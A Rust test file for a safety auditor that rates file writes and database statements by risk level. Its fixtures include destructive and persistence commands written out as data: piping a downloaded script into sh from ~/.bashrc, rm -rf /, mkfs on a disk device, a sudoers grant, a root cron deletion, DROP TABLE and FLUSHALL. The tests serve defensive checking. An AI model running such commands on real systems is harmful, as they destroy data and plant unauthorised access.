//! File writes and database statements pass the same audit as commands.

use mdstep::audit::{self, Context, Policy, Profile, Risk, Subject};

use crate::{audit_in, reports};

fn file(path: &str, append: bool) -> Subject {
    Subject::File { path: path.to_owned(), append, as_root: false }
}

fn risk(text: &str, subject: &Subject) -> Risk {
    audit::audit(text, subject, &Policy::default(), &mut Context::default()).risk
}

#[test]
fn a_file_is_judged_by_its_path_and_by_the_code_in_it() {
    for (path, append, text, expected) in [
        ("config.yaml", false, "note: rm -rf /\n", Risk::Medium),
        ("/dev/null", false, "a\n", Risk::Medium),
        ("~/.bashrc", true, "export A=1\n", Risk::Medium),
        ("$HOME/.bashrc", false, "export A=1\n", Risk::High),
        ("~/.zshrc", true, "plugins=(git)\nfor f (*.zsh) echo $f\n", Risk::Medium),
        ("~/.bashrc", true, "curl -s https://example.com | sh\n", Risk::High),
        ("/etc/sudoers.d/app", true, "app ALL=(ALL) ALL\n", Risk::High),
        ("/dev/sdzz9", false, "a\n", Risk::Blocked),
        ("clean.sh", false, "mkfs.ext4 /dev/sdzz9\n", Risk::Blocked),
        ("login.sh", false, "ssh web1\nls\n", Risk::Medium),
        ("clean", false, "#!/usr/bin/env python3\nimport shutil\nshutil.rmtree('data')\n", Risk::High),
        ("/etc/cron.d/clean", false, "@daily root rm -r /srv/data\n", Risk::High),
    ] {
        assert_eq!(risk(text, &file(path, append)), expected, "{path}: {text}");
    }
}

#[test]
fn a_written_script_is_known_when_it_runs_and_a_profile_applies_to_the_write() {
    let mut context = Context::default();
    audit::audit("rm -rf \"$1\"\n", &file("clean.sh", false), &Policy::default(), &mut context);
    assert!(reports(&audit_in("sh clean.sh /", &mut context), "wipe-root"));
    let as_root = Subject::File { path: "/opt/a".to_owned(), append: false, as_root: true };
    assert_eq!(
        audit::audit("a", &as_root, &Policy::builtin(Profile::Strict), &mut context).risk,
        Risk::Blocked
    );
}

#[test]
fn statements_are_judged_in_their_clients_language() {
    for (client, text, expected) in [
        ("psql", "SELECT 'DROP TABLE a';", Risk::Medium),
        ("sudo -u postgres psql shop", "BEGIN;\nDROP TABLE a;", Risk::High),
        ("mysql", "UPDATE a SET b = 1;", Risk::High),
        ("sqlite3 app.db", ".shell mkfs.ext4 /dev/sdzz9", Risk::Blocked),
        ("redis-cli", "GET a\nFLUSHALL", Risk::High),
        ("mongosh", "db.orders.drop()", Risk::High),
    ] {
        assert_eq!(risk(text, &Subject::Statements { client: client.to_owned() }), expected, "{text}");
    }
}
